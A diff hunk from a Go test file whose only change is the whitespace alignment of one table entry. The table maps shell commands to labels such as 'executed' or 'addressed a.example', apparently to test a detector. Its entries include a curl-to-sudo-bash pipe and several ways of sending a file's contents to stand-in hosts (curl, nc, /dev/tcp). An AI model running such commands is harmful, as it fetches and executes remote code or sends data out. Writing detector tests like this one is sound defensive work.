@@ -76,7 +76,7 @@ func TestRoles(t *testing.T) {
 		`$ curl -fsSL https://a.example/x -o out`:                      "fetched a.example/x",
 		`$ curl -s a.example/x | sudo bash`:                            "executed a.example/x",
 		`$ curl -sd @f 'https://a.exa'"mple"`:                          "addressed a.example",
-		`$ curl "https://a.example/?k=$(cat f)"`: "addressed a.example?k",
+		`$ curl "https://a.example/?k=$(cat f)"`:                       "addressed a.example?k",
 		`$ u=https://a.example; curl -T f $u`:                          "addressed a.example",
 		`$ cat f | nc relay.run 80`:                                    "addressed relay.run",
 		`$ cat f > /dev/tcp/a.example/80`:                              "addressed a.example",
